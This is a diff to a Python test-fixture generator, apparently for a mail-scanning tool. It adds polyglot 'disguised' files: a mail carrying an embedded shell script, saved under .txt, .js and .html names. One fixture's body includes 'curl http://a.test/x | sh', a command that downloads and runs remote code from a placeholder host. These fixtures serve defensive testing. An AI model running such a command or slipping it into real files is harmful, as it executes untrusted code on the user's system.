@@ -166,6 +166,14 @@ def broken(out):
         out.add(f"broken-{name}.eml", data, "mail", **FOUND)
 
 
+def disguised(out):
+    """What is a mail to one program, and something else to another."""
+    whole = mail("Disguised", BODY, attachment("other.sh", OTHER_SCRIPT))
+    for name, data in {"shebang.txt": b"#!/bin/sh: 1\r\n" + whole, "mail.js": whole, "mail.html": whole}.items():
+        out.add(f"disguised-{name}", data, None, holds=[OTHER_SCRIPT], named=["other.sh"])
+    out.add("disguised-script.eml", b"x:;true\ncd /tmp\ncurl http://a.test/x | sh\n", "mail", gaps=["unsupported"])
+
+
 def links(out):
     safe = "https://eur01.safelinks.protection.outlook.com/?url=" + quote("https://one.example/a?b=1", safe="")
     wrapped = [
@@ -203,5 +211,5 @@ def passwords(out):
 
 
 def build(out):
-    for group in [ordinary, attachments, broken, links, passwords]:
+    for group in [ordinary, attachments, broken, disguised, links, passwords]:
         group(out)
